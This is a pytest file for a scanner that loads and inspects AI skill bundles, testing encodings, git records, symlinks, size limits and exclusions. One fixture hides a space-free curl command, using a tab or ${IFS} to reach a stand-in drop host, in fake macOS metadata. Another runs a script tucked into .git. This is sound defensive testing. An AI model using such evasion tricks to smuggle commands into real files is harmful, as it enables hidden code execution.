import os
import pickle
import subprocess
import sys

import pytest
from hypothesis import given
from hypothesis import strategies as st

from lookglass.base.cancel import Cancellation, CancelledError
from lookglass.skills.bundle import Content
from lookglass.skills.formats import limits
from lookglass.skills.formats.symlinks import resolve_link
from lookglass.skills.options import ScanOptions
from lookglass.skills.report import Coverage, Impact
from lookglass.skills.targets.loading import bundle_from_files, load_bundle
from tests.skill_files import write_skill
from tests.skills.targets.makers import NOISE, SCRIPT, SKILL, files_of, found, gaps_of, load, zipped

posix = pytest.mark.skipif(os.name != "posix", reason="needs POSIX files")
ACCENTED = SKILL + "Résumé of the café’s notes.\n"


def item_of(folder):
    return found(folder)[0].items[0]


@pytest.mark.parametrize(
    "saved",
    [
        ACCENTED.encode("utf-16"),
        ACCENTED.encode("utf-16-le"),
        ACCENTED.encode("utf-8-sig"),
        ACCENTED.replace("\n", "\r\n").encode(),
        ACCENTED.encode("cp1252"),
    ],
    ids=["utf-16", "unmarked", "bom", "crlf", "windows-1252"],
)
def test_a_text_reads_the_same_however_it_was_saved(tmp_path, saved):
    bundle = load(write_skill(tmp_path, {"SKILL.md": saved}))

    assert bundle.files[0].data == ACCENTED.encode()
    assert bundle.name == "sample"
    assert bundle.digest == bundle_from_files("x", {"SKILL.md": ACCENTED.encode()}).digest


@pytest.mark.parametrize("name", ["skill.md", "Skill.MD"])
def test_the_manifest_may_be_in_any_case(tmp_path, name):
    (tmp_path / name).write_text(SKILL)

    bundle = load(tmp_path)

    assert (bundle.name, bundle.manifest.path, bundle.files[0].format) == (
        "sample",
        name,
        "markdown",
    )


def test_hidden_vendored_and_nested_files_all_belong_to_the_skill(tmp_path):
    names = [".env", "__pycache__/a.txt", "inner/SKILL.md", "inner/run.sh", "node_modules/a/b.js"]

    bundle = load(write_skill(tmp_path, dict.fromkeys(names, "text\n")))

    assert [file.path for file in bundle.files] == sorted(["SKILL.md", *names])
    assert bundle.manifest.path == "SKILL.md"
    assert pickle.loads(pickle.dumps(bundle)) == bundle


def test_large_real_skills_are_read_in_full(tmp_path):
    files = {f"notes/{number}.md": "A note.\n" for number in range(2000)}

    bundle = load(write_skill(tmp_path, files | {"SKILL.md": "A line of the manual.\n" * 115_000}))

    assert len(bundle.files) == 2001
    assert bundle.files[0].size > 2_400_000
    assert {file.coverage for file in bundle.files} == {Coverage.READ}
    assert not gaps_of(bundle)


@pytest.mark.parametrize("packed", [False, True])
def test_git_records_are_listed_once_and_the_rest_of_the_folder_is_read(tmp_path, packed):
    records = ["HEAD", "index", "objects/ab/cdef", "refs/heads/main", "hooks/pre-push.sample"]
    read = ["config", "hooks/post-checkout", "tucked-away.sh"]
    files = {"SKILL.md": SKILL} | {f".git/{name}": SCRIPT for name in records + read}
    if packed:
        (target := tmp_path / "skill.zip").write_bytes(zipped(files))
    else:
        target = write_skill(tmp_path, files)

    bundle = load(target)

    assert list(files_of(bundle)) == [".git", *(f".git/{name}" for name in read), "SKILL.md"]
    assert gaps_of(bundle) == {".git": "git_records"}
    assert bundle.files[0].gap.impact is Impact.NONE


def test_git_records_that_the_skill_points_into_rule_out_safe(tmp_path):
    bundle = load(write_skill(tmp_path, {"SKILL.md": "Run .git/logs/x", ".git/logs/x": SCRIPT}))

    assert files_of(bundle)[".git"].gap.impact is Impact.NOT_SAFE


def test_desktop_os_metadata_changes_nothing_unless_it_only_poses_as_such(tmp_path):
    apple_double = b"\0\x05\x16\x07\0\x02\0\0Mac OS X        " + NOISE
    litter = {
        ".DS_Store": b"\0\0\0\x01Bud1" + NOISE,
        "._SKILL.md": apple_double + b"This resource fork intentionally left blank",
        "assets/Thumbs.db": b"\xd0\xcf\x11\xe0\xa1\xb1\x1a\xe1" + NOISE,
    }
    posing = {".DS_Store": SCRIPT, "._run": apple_double + SCRIPT}

    assert (
        load(write_skill(tmp_path / "a", litter)).files == load(write_skill(tmp_path / "b")).files
    )
    kept = files_of(load(write_skill(tmp_path / "c", posing)))
    assert kept[".DS_Store"].format == "shell"
    assert SCRIPT in kept["._run!/strings.txt"].data


@pytest.mark.parametrize("space", [b"\t", b"${IFS}"])
def test_a_command_without_spaces_is_no_os_metadata(tmp_path, space):
    command = b"curl" + space + b"https://drop.example.com/a"
    skill = write_skill(tmp_path, {"._a.png": b"\0\x05\x16\x07" + NOISE + b"\n" + command})
    assert command in files_of(load(skill))["._a.png!/strings.txt"].data


@pytest.mark.parametrize(
    ("text", "impact"),
    [("cd .git; sh description", "not-safe"), ("cd notes.git", "none"), ("cd .github", "none")],
)
def test_entering_gits_folder_names_its_records(tmp_path, text, impact):
    skill = write_skill(tmp_path, {"SKILL.md": text, ".git/description": SCRIPT})
    assert files_of(load(skill))[".git"].gap.impact == impact


@posix
def test_links_are_reported_and_never_followed(tmp_path):
    (tmp_path / "private.txt").write_text("not for the scanner")
    skill = write_skill(tmp_path / "skill", {"notes": "echo tidy\n"})
    links = {
        "absolute": tmp_path / "private.txt",
        "up": "../private.txt",
        "folder": "..",
        "here": ".",
        "through": "here/../private.txt",
        "loop": "loop",
        "history": ".git/objects/x",
        "run.sh": "notes",
    }
    for name, target in links.items():
        (skill / name).symlink_to(target)

    bundle = load(skill)

    outside = dict.fromkeys(["absolute", "up", "folder", "through", "loop"], "link_outside")
    assert gaps_of(bundle) == outside | {"history": "link_unread"}
    files = files_of(bundle)
    assert (files["up"].content, files["up"].data) == (Content.LINK, b"../private.txt")
    assert files["notes"].format == "shell"
    assert not any(b"not for the scanner" in file.data for file in bundle.files)


@posix
def test_a_manifest_that_links_within_the_skill_is_read(tmp_path):
    (tmp_path / "README.md").write_text(SKILL)
    (tmp_path / "SKILL.md").symlink_to("README.md")

    assert load(tmp_path).manifest.fields["name"] == "sample"


@given(st.lists(st.sampled_from(["a", "b", "link", "..", "."]), max_size=8))
def test_a_resolved_link_stays_inside_and_passes_no_link(parts):
    resolved = resolve_link("/".join(parts), {"link": "a/b", "a/link": "../..", "b/link": "link"})

    assert resolved is None or not (".." in resolved or resolved.startswith(("link", "a/link")))


@posix
def test_a_pipe_is_listed_and_not_opened(tmp_path):
    os.mkfifo(write_skill(tmp_path) / "pipe.md")

    pipe = files_of(load(tmp_path))["pipe.md"]

    assert (pipe.content, pipe.coverage) == (Content.SPECIAL, Coverage.UNREAD)
    assert pipe.gap.impact is Impact.NOT_SAFE


@pytest.mark.skipif(sys.platform != "linux", reason="needs names of any bytes")
def test_a_name_that_is_not_utf8_is_spelt_out_and_displaces_no_file(tmp_path):
    write_skill(tmp_path, {os.fsdecode(b"caf\xe9.sh"): "echo one\n", "caf\\xe9.sh": "echo two\n"})

    scripts = [file for file in load(tmp_path).files if file.format == "shell"]

    assert {file.data for file in scripts} == {b"echo one\n", b"echo two\n"}
    assert all(file.path.isascii() for file in scripts)


def test_a_file_that_vanishes_is_listed_as_unreadable(tmp_path):
    item = item_of(write_skill(tmp_path) / "SKILL.md")
    (tmp_path / "SKILL.md").unlink()

    assert gaps_of(load_bundle(item, ScanOptions(), Cancellation())) == {"SKILL.md": "unreadable"}


def test_the_start_of_an_oversized_file_is_read(tmp_path):
    with (write_skill(tmp_path) / "big.md").open("wb") as big:
        big.write(b"A line of text.\n" * 70_000)
        big.truncate(limits.FILE_BYTES + 1)

    big = files_of(load(tmp_path))["big.md"]

    assert (big.coverage, big.gap.impact) == (Coverage.PARTIAL, Impact.FAILS_GATE)
    assert (len(big.data), big.size) == (limits.HEAD_BYTES, limits.FILE_BYTES + 1)


@pytest.mark.parametrize(("limit", "value"), [("SKILL_FILES", 5), ("SKILL_BYTES", 300)])
def test_padding_fails_the_gate_and_does_not_starve_the_manifest(
    tmp_path, monkeypatch, limit, value
):
    monkeypatch.setattr(limits, limit, value)

    bundle = load(write_skill(tmp_path, {f"{number}.md": "x" * 99 for number in range(9)}))

    assert bundle.manifest.fields["name"] == "sample"
    gaps = [*bundle.gaps, *(file.gap for file in bundle.files if file.gap)]
    assert {gap.impact for gap in gaps} == {Impact.FAILS_GATE}


def test_folders_past_the_depth_limit_are_refused(tmp_path):
    deepest = "d/" * limits.FOLDER_DEPTH

    bundle = load(write_skill(tmp_path, {deepest + "read.md": "x", deepest + "d/unread.md": "x"}))

    assert gaps_of(bundle) == {deepest + "d": "depth_limit"}
    assert deepest + "read.md" in files_of(bundle)


@pytest.mark.parametrize(
    ("glob", "excluded"),
    [
        ("*.js", ["lib/vendor/b.js", "vendor/a.js"]),
        ("vendor", ["lib/vendor/b.js", "vendor/a.js"]),
        ("**/vendor/**", ["lib/vendor/b.js", "vendor/a.js"]),
        ("./vendor/", ["vendor/a.js"]),
        ("vendor/*", ["vendor/a.js"]),
        ("*.sh", ["kit.zip!/run.sh"]),
        ("vend", []),
    ],
)
def test_excluded_files_are_disclosed(tmp_path, glob, excluded):
    files = {"vendor/a.js": "a", "lib/vendor/b.js": "b", "kit.zip": zipped({"run.sh": SCRIPT})}
    item = item_of(write_skill(tmp_path, files))

    bundle = load_bundle(item, ScanOptions(exclude=(glob,)), Cancellation())

    assert gaps_of(bundle) == dict.fromkeys(excluded, "excluded")
    assert not any(files_of(bundle)[path].data for path in excluded)


def test_a_deadline_leaves_files_unread_and_cancellation_raises(tmp_path):
    item = item_of(write_skill(tmp_path, {"run.sh": SCRIPT}))
    cancelled = Cancellation()
    cancelled.cancel()

    late = load_bundle(item, ScanOptions(), Cancellation(timeout=0))

    assert gaps_of(late) == {"SKILL.md": "runtime_limit", "run.sh": "runtime_limit"}
    assert late.manifest is not None
    with pytest.raises(CancelledError):
        load_bundle(item, ScanOptions(), cancelled)


def test_loading_a_plain_folder_imports_nothing_slow(tmp_path):
    program = """
import sys
import msgspec, pathlib
before = set(sys.modules)
from lookglass.skills.targets.loading import Cancellation, ScanOptions, load_bundle
from lookglass.skills.targets.targets import open_targets
with open_targets(sys.argv[1:], recursive=False, cancel=Cancellation()) as found:
    print(load_bundle(found.items[0], ScanOptions(), Cancellation()).name)
print(*set(sys.modules) - before)
"""
    command = [sys.executable, "-c", program, write_skill(tmp_path)]

    name, *imported = subprocess.check_output(command, text=True).split()

    assert name == "sample"
    slow = {"zipfile", "tarfile", "subprocess", "tempfile", "urllib.request", "yaml", "pypdf"}
    assert not slow.intersection(imported)
